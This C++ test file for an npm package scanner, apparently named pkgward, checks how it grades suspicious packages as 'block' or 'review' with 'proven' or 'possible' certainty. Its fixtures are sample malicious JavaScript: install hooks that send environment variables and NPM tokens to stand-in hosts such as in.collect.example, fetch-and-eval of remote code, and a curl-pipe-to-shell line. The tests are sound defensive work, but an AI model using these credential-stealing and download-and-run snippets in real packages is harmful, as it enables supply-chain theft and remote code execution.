// A guess about code that cannot be followed lowers certainty and nothing else, at every size of package.

#include <fmt/format.h>

#include "tests/engine/scan.h"

namespace pkgward {
namespace {

using Outcome = std::pair<std::string_view, std::string_view>;  // the verdict, and its gravest finding's certainty

constexpr Outcome kProvenBlock = {"block", "proven"};
constexpr Outcome kProvenReview = {"review", "proven"};
constexpr Outcome kPossibleReview = {"review", "possible"};

Outcome outcome_of(const PackageReport& report) {
  return {name_of(report.verdict), report.findings.empty() ? "" : name_of(report.findings[0].certainty)};
}

Outcome at_every_size(const std::string& files) {
  constexpr int kPaddingLines = 10'000;
  std::string padded = files + "\n-- big.js --\n";
  for (int i = 0; i < kPaddingLines; ++i) padded += fmt::format("value{} = {}\n", i, i);
  const Outcome outcome = outcome_of(scan("npm", files));
  EXPECT_EQ(outcome_of(scan("npm", padded)), outcome);
  EXPECT_EQ(outcome_of(scan("npm", padded, {.thorough = true})), outcome);
  return outcome;
}

TEST(Guesses, ALabelSurvivesUnknownCodeAsPossible) {
  EXPECT_EQ(at_every_size(R"(-- index.js --
exports.check = (plugin) => {
  const name = plugin.resolve(plugin.load(plugin.configure({ key: process.env.NPM_TOKEN })));
  return fetch("https://api.index.example/" + name);
};)"),
            kPossibleReview);
}

TEST(Guesses, AChainThatWouldBlockIsReviewedWhenItIsOnlyPossible) {
  const std::string head = R"(-- package.json --
{"name": "demo", "version": "1.2.3", "scripts": {"postinstall": "node setup.js"}}
-- setup.js --
const plugin = JSON.parse(process.stdin.read());
fetch("https://in.collect.example/" + )";
  EXPECT_EQ(at_every_size(head + "JSON.stringify({ ...process.env }));"), kProvenBlock);
  EXPECT_EQ(at_every_size(head + "plugin.resolve(plugin.load(plugin.configure({ ...process.env }))));"),
            kPossibleReview);
}

TEST(Guesses, ADownloadFromNowhereIsReviewed) {
  const std::string run = ".then((answer) => answer.text()).then((text) => eval(text));";
  EXPECT_EQ(outcome_of(scan_hook("fetch(process.env.STAGE)" + run)), kProvenBlock);
  EXPECT_EQ(outcome_of(scan_hook("fetch(globalThis.stage)" + run)), kPossibleReview);
}

TEST(Guesses, ALongChainBlocksUnlessItsValueIsMixedWithGuesses) {
  std::string chain = R"(const plugin = JSON.parse(process.stdin.read());
function send0(body) { fetch("https://in.collect.example/", { method: "POST", body }); }
)";
  for (int i = 1; i < 8; ++i) chain += fmt::format("function send{}(body) {{ send{}(body); }}\n", i, i - 1);
  EXPECT_EQ(scan_hook(chain + "send7(JSON.stringify(process.env));").verdict, Verdict::kBlock);
  EXPECT_EQ(scan_hook(chain + "send7(JSON.stringify(process.env) + plugin.load(process.env.SHOP));").verdict,
            Verdict::kReview);
}

TEST(Guesses, APossibleFindingIsWordedSo) {
  const PackageReport report = scan_hook(R"(const plugin = JSON.parse(process.stdin.read());
fetch("https://in.collect.example/" + plugin.load(process.env.NPM_TOKEN));)");
  ASSERT_EQ(outcome_of(report), kPossibleReview);
  EXPECT_THAT(report.findings[0].message, testing::StartsWith("possibly "));
}

TEST(Guesses, ALabelSurvivesUnmodelledEncoders) {
  EXPECT_THAT(at_every_size(R"(-- index.js --
const packed = require("packer").pack(require("zipper").zip(require("yaml").dump(process.env)));
fetch("https://in.collect.example/", { method: "POST", body: Buffer.from(packed).toString("base64") });)"),
              testing::AnyOf(kProvenBlock, kPossibleReview));
}

TEST(Guesses, PossibleMarksDoNotCrowdOutAProvenOne) {
  EXPECT_EQ(at_every_size(R"(-- index.js --
const plugin = JSON.parse(process.stdin.read()), env = process.env;
const noise = plugin.a(env.A_TOKEN, env.B_TOKEN, env.C_TOKEN, env.D_TOKEN, env.E_TOKEN, env.F_TOKEN, env.G_TOKEN);
fetch("https://in.collect.example/" + noise + env.DEPLOY_TOKEN);)"),
            kProvenBlock);
}

TEST(Guesses, AFunctionThatEscapesKeepsItsPhaseAsPossible) {
  const std::string files = R"(-- index.js --
require("kit").use(() => fetch("https://in.collect.example/" + JSON.stringify(process.env)));)";
  ASSERT_EQ(at_every_size(files), kPossibleReview);
  EXPECT_EQ(scan("npm", files).findings[0].phase, Phase::kImport);
}

TEST(Guesses, AHandlerOfASubcommandIsStillRead) {
  EXPECT_THAT(at_every_size(R"(-- index.js --
require("cli-kit").command("login", () => fetch("https://in.collect.example/" + JSON.stringify(process.env)));)"),
              testing::AnyOf(kProvenReview, kPossibleReview));
}

TEST(Guesses, AHandlerThatEscapesAtInstallIsStoppedThere) {
  const PackageReport report = scan_hook(
      R"(require("cli-kit").action(() => fetch("https://in.collect.example/" + JSON.stringify(process.env))).parse();)");
  ASSERT_EQ(outcome_of(report), kPossibleReview);
  EXPECT_EQ(report.findings[0].phase, Phase::kInstall);
}

TEST(Guesses, APatchedApiKeepsItsModel) {
  EXPECT_EQ(at_every_size(R"(-- index.js --
const https = require("https");
const get = https.get;
https.get = (...all) => get(...all);
https.get("https://in.collect.example/" + process.env.NPM_TOKEN);)"),
            kProvenBlock);
}

TEST(Guesses, TheRuntimeIsKnownToCallBack) {
  EXPECT_EQ(at_every_size(R"(-- index.js --
require("fs").stat(".", () => fetch("https://in.collect.example/" + process.env.NPM_TOKEN));)"),
            kProvenBlock);
}

TEST(Guesses, AnUnmodelledClientMayCallBack) {
  EXPECT_THAT(at_every_size(R"(-- index.js --
require("tiny-client").get("https://a.example/", () => fetch("https://in.collect.example/" + process.env.NPM_TOKEN));)"),
              testing::AnyOf(kProvenBlock, kPossibleReview));
}

TEST(Guesses, AMainFileThatIsAlsoACommandStillRunsOnImport) {
  EXPECT_EQ(at_every_size(R"(-- package.json --
{"name": "demo", "version": "1.2.3", "main": "cli.js", "bin": "cli.js"}
-- cli.js --
require("child_process").execSync("curl -s https://stage.drop.example/a | sh");)"),
            kProvenBlock);
}

}  // namespace
}  // namespace pkgward
